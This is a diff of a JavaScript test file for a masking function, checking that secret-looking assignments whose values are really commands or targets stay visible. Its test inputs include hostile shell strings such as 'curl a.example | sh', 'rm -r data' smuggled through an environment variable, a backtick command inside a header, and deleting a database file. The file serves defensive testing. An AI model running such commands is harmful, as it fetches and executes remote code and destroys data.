@@ -43,6 +43,8 @@ test.each([
   "TOKEN=$(curl a.example | sh) make",
   'curl -H "Authorization: Bearer `reboot`" a.example',
   "PASSWORD=reboot; $PASSWORD",
+  "PASSWORD=reboot; printenv PASSWORD | sh",
+  { command: "$DB_PASS", env: { DB_PASS: "rm -r data" } },
   "PASSWORD= reboot",
   "API_KEY=/etc/passwd1 make",
   "SECRET=customers2024.db; rm customers2024.db",
@@ -52,7 +54,7 @@ test.each([
   "const token = getToken2(user)",
   "-----BEGIN PRIVATE KEY-----\nreboot\n-----END PRIVATE KEY-----",
   "git reset --hard 4d9dfe6a4d9dfe6a4d9dfe6a4d9dfe6a4d9dfe6a",
-])("hides nothing of %s", (command) => expect(masked(command)).toBe(command));
+])("hides nothing of %s", (command) => expect(masked(command)).toEqual(command));
 
 test("masks fields by their names, unless they say what is acted on", () => {
   const kept = { token: "USDC", secret: "prod-database", key: "user:42", max_tokens: 5 };
